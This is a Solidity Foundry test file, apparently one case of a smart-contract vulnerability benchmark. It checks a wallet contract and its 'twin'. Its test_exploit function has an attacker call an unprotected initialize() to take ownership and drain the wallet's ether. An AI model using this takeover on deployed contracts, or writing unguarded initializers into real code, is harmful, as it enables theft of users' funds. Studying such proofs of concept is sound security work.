// SPDX-License-Identifier: MIT
pragma solidity ^0.8.20;

import {Maple} from "../src/Maple.sol";
import {Spruce} from "../src/Spruce.sol";
import {Proof} from "./Proof.sol";

abstract contract Case005Proof is Proof {
    Maple private wallet;

    function setUp() public {
        fund();
        wallet = Maple(payable(deploy()));
        vm.deal(address(wallet), 10 ether);
    }

    function test_ordinaryUse() public {
        vm.prank(ALICE);
        wallet.withdraw(4 ether);
        require(ALICE.balance == 104 ether, "the owner was not paid");
    }

    function test_exploit() public {
        vm.prank(MALLORY);
        wallet.initialize(MALLORY);
        vm.prank(MALLORY);
        wallet.withdraw(10 ether);
        require(MALLORY.balance == 110 ether, "the wallet kept its ether");
    }
}

contract Case005 is Case005Proof {
    function deploy() internal override returns (address) {
        return address(new Maple(ALICE));
    }
}

contract Case005Twin is Case005Proof {
    function deploy() internal override returns (address) {
        return address(new Spruce(ALICE));
    }
}
